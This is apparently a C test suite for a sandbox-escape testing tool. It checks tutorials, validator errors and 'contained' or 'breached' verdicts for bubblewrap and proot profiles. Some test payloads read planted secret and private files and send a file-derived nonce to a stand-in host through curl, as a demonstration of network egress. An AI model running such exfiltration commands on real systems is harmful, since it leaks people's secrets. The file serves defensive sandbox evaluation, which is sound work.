/* The researcher's and the vendor's tutorials, and what `validate` says of their likely mistakes.
 */
#include "tests/support/runs.h"
#include "tests/support/stored.h"
#include "tests/support/tutorial.h"

#define RELEASED(...) COMMAND(RELEASED_PROGRAM, __VA_ARGS__)

static const char *block(const json_t *outputs, size_t index)
{
    return text_of(json_array_get(outputs, index));
}

Test(tutorials, researcher)
{
    const json_t *outputs = follow_tutorial("researchers.md");
    assert_has(block(outputs, 2), "own.shell-notes");
    assert_has(block(outputs, 2), "read proven 2 of 2 times in none/user");
    assert_has(block(outputs, 3), "sandsieve:outcome absent");
    assert_has(block(outputs, 4), "custom/wrap: read, 2 of 2");
    assert_has(read_text(scratch("scored.md")), "Your name");
    struct run run = run_in("scored");
    assert_verdicts(&run, "bubblewrap/default", "contained", "own.notes");
    assert_follows_schema(scratch("scored/results.json"), "results/schemas/results");
}

Test(tutorials, vendor)
{
    const json_t *outputs = follow_tutorial("vendors.md");
    assert_has(block(outputs, 0), "The profile is valid.");
    assert_has(block(outputs, 2), "fs.read-home: contained");
    assert_has(block(outputs, 3), "root: \"/srv/root\" becomes \"/\"");
    assert_has(block(outputs, 3), "Verified");
    assert_has(block(outputs, 4), "intended");
    struct run run = run_in("results");
    assert_verdicts(&run, "proot/rooted", "contained", "fs.read-home");
    assert_verdicts(&run, "proot/rooted", "breached", "net.tcp-raw-ip");
}

Test(mistakes, a_manifest_that_does_the_work_itself_and_a_payload_without_marks)
{
    const char *payload = script_payload(
        "lazy",
        "'proof': 'write', 'plant': [{'kind': 'watch', 'path': '/tmp/out'}], 'steps': [{'do': "
        "'launch'},"
        " {'do': 'await'}, {'do': 'outside', 'run': 'cat {stage}/*.brief >/tmp/out'}]",
        "true");
    const char *said = with_status(1, RELEASED("validate", payload, "--repeat", "1"));
    assert_has(said, "FAILED  idle");
    assert_has(said, "FAILED  withheld");
    assert_has(said, "before its attempt");

    struct run run = RUN("lazy", "run", "--payload", payload, "--proof", "write", "--profile",
                         "bubblewrap/hardened");
    assert_status(&run, 3);
    assert_verdicts(&run, "bubblewrap/hardened", "not-demonstrated", "test.lazy");
    assert_has(get_text(trial_of(&run, "bubblewrap/hardened", "test.lazy"), "reason"), "by itself");
}

Test(mistakes, source_that_does_not_compile)
{
    with_status(0, RELEASED("new", "payload", "typo"));
    scratch_file("typo/payload.c", "int main(void) { return undeclared; }\n");
    assert_has(with_status(1, RELEASED("validate", "typo")), "'undeclared' undeclared");
    with_status(2, RELEASED("run", "--payload", "typo", "--out", "never"));
    cr_assert(!is_folder(scratch("never")));
}

Test(mistakes, a_launcher_that_is_missing_is_not_a_tight_sandbox)
{
    const char *profile = profile_file("missing", "'launch': 'no-such-sandbox {cmd}'");
    const char *said = with_status(1, RELEASED("validate", profile, "--proof", "read"));
    assert_has(said, "FAILED  launch");
    assert_has(said, "no-such-sandbox: not found");
    assert_lacks(said, "contained");
}

Test(strangers, proofs_that_were_not_claimed_are_shown)
{
    const char *payload =
        script_payload("modest",
                       "'proof': 'write', 'plant': [{'kind': 'watch', 'path': '/tmp/out'}, "
                       "{'kind': 'variable', 'name': 'X', 'text': '{secret}'}]",
                       "echo sandsieve:attempt write; cat \"$1\" >/tmp/out; echo \"$X\"\n"
                       "curl -s \"http://any.example/$(sed -n s/^nonce=//p \"$1\")\"; echo; echo "
                       "sandsieve:outcome succeeded");
    struct run run =
        RUN("unclaimed", "run", "--payload", payload, "--profile", "bubblewrap/default", "--proof",
            "write", "--proof", "read", "--proof", "egress");
    assert_status(&run, 0);
    const json_t *trial = trial_of(&run, "bubblewrap/default", "test.modest");
    assert_text(get_text(trial, "verdict"), "breached");
    assert_text(get_text(trial, "proof"), "read");
    cr_assert(get_member(get_member(trial, "unclaimed"), "egress"), "%s", run.out);
}

Test(shell, shows_the_planted_world_and_no_escape_sequence)
{
    const char *said = with_status(
        0, COMMAND("sh", "-c", "printf '%s\\n' \"$1\" | \"$0\" shell --payload fs.read-home",
                   RELEASED_PROGRAM,
                   "wc -c <$(ls ~/Documents/private-*) | sed s/^/size=/; printf 'a\\033[2Jb\\n'"));
    assert_has(said, "size=33");
    assert_has(said, "a?[2Jb");
}
